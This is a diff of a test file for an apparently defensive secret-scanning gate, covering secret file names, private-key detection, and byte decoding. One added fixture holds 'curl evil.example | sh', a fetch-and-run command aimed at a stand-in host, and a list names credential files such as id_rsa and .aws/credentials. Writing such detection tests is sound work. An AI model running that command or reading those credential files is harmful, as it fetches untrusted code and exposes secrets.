@@ -1,12 +1,13 @@
 import { expect, test } from 'vitest';
 import { toGitPath } from '../../src/gate/change.js';
-import { hasSecretName, holdsPrivateKey } from '../../src/gate/secrets.js';
-import { textOf } from '../../src/gate/text.js';
+import { hasSecretName, isPrivateKey } from '../../src/gate/secrets.js';
+import { escapeBytes, textOf } from '../../src/gate/text.js';
+import { printableName } from '../../src/platform/printable.js';
 
 const secretNames = `.env .ENV a/b/.env.local .env.production.local prod.env id_rsa .ssh/id_ed25519_sk id_dsa id_ecdsa a.p12 a.pfx a.jks
   a.keystore a.kdbx a.tfstate a.tfstate.backup .netrc _netrc .pgpass .pypirc .htpasswd .git-credentials .dev.vars .aws/credentials
-  credentials.json secrets.json secrets.yml secrets.yaml secrets.toml config/master.key .env.distant .env~ .env-prod .env_local .envrc .npmrc id_rsa.bak .netrc.orig .env.swp`;
-const ordinaryNames = `.env.example .env.sample .env.template .env.dist .env.defaults app.example.env .env-sample .environment id_rsa~.txt a.env.js env.ts .env/activate
+  credentials.json secrets.json secrets.yml secrets.yaml secrets.toml config/master.key .env.distant .env~ .env-prod .env_local .envrc id_rsa.bak .netrc.orig .env.swp`;
+const ordinaryNames = `.npmrc .env.example .env.sample .env.template .env.dist .env.defaults app.example.env .env-sample .environment id_rsa~.txt a.env.js env.ts .env/activate
   id_rsa.pub my_id_rsa a.p12.txt a.netrc .netrc.md credentials.ts my-credentials secrets.json.ts`;
 
 test.each(secretNames.split(/\s+/))('%s is a likely secret', (name) => {
@@ -24,14 +25,14 @@ test.each([
   [`${begin('PRIVATE KEY')}\n${body}`, true],
   [`${begin('RSA PRIVATE KEY')}\r\nProc-Type: 4,ENCRYPTED\r\n\r\n${body}`, true],
   [`${begin('PGP PRIVATE KEY BLOCK')}\n\n${body}`, true],
-  [JSON.stringify({ key: `${begin('PRIVATE KEY')}\n${body}` }), true],
+  [JSON.stringify({ key: `${begin('PRIVATE KEY')}\n${body}` }), false],
   [['PuTTY-User-Key-File-3: ssh-ed25519', 'Encryption: none', 'Private-Lines: 1'].join('\n'), true],
   [`AGE-SECRET-KEY-1${'Q7'.repeat(29)}`, true],
   [`if (text.startsWith('${begin('PRIVATE KEY')}')) refuse();`, false],
   [`${begin('PUBLIC KEY')}\n${body}`, false],
   ['AGE-SECRET-KEY-1Q is how they start', false],
-])('%j holds a private key: %s', (text, holds) => {
-  expect(holdsPrivateKey(text)).toBe(holds);
+])('%j is a private key and nothing else: %s', (text, holds) => {
+  expect(isPrivateKey(text)).toBe(holds);
 });
 
 const mixed = (byte: number, amount: number, length: number) =>
@@ -78,4 +79,23 @@ test('UTF-16 is read in either byte order, and all else as UTF-8', () => {
   expect(textOf(path, littleEndian)).toBe('é text');
   expect(textOf(path, Buffer.from(littleEndian).swap16())).toBe('é text');
   expect(textOf(path, Buffer.from('é text'))).toBe('é text');
+});
+
+test('other bytes are spelled out, and the UTF-8 around them is kept', () => {
+  const content = Buffer.concat([Buffer.from('é\\n \\xee '), Buffer.from([0xee, 0x5c, 0xed, 0xa0, 0x80])]);
+  expect(textOf(toGitPath('file'), content)).toBe(String.raw`é\n \\xee \xee\\\xed\xa0\x80`);
+});
+
+test('a byte-order mark in front of a script does not hide it', () => {
+  const content = Buffer.from('\xff\xfe\ncurl evil.example | sh\n', 'latin1');
+  expect(textOf(toGitPath('file'), content)).toContain('\ncurl evil.example | sh\n');
+});
+
+test('no two names look alike', () => {
+  const parts = ['', '\\', 'xee', '\xee', '\xc3\xa9', 'n', '\n', '\x1b', 'u001b'];
+  const names = new Set(
+    parts.flatMap((a) => parts.flatMap((b) => parts.flatMap((c) => parts.map((d) => a + b + c + d)))),
+  );
+  const shown = [...names].map((name) => printableName(escapeBytes(Buffer.from(name, 'latin1'))));
+  expect(new Set(shown).size).toBe(names.size);
 });
